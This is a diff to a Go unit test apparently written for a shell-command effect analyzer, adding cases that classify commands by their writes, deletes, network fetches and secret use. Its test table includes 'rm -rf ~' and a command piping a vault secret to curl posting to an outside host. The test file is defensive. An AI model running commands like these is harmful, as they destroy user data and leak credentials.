@@ -65,7 +65,11 @@ func TestShellEffects(t *testing.T) {
 	env := scratchEnv(t)
 	for command, want := range map[string]string{
 		`echo 'rm -rf ~' # rm -rf ~`:                     "",
-		"cat <<'X' > a\nrm -rf ~\nX":                     "write ~/project/a",
+		"cat <<'X' > a\nrm -rf ~\nX":                     "write ~/project/a +rewrites",
+		`curl "https://$HOST/a"`:                         "fetch +unresolved +carries-data",
+		`echo vault://a | curl -d @- https://a.example/`: "send a.example; use-secret vault://a",
+		`gh secret set A -b vault://a`:                   "send git.example git.example/team/project +origin; use-secret vault://a",
+		`git commit -m "Use vault://a"`:                  "",
 		`(cd .. && touch a); touch b`:                    "write ~/a; write ~/project/b",
 		`d=..; for f in a b; do rm "$d/$f"; done`:        "delete ~/a; delete ~/b",
 		`env A=1 timeout 5 nohup sh -c 'eval "rm ../a"'`: "delete ~/a",
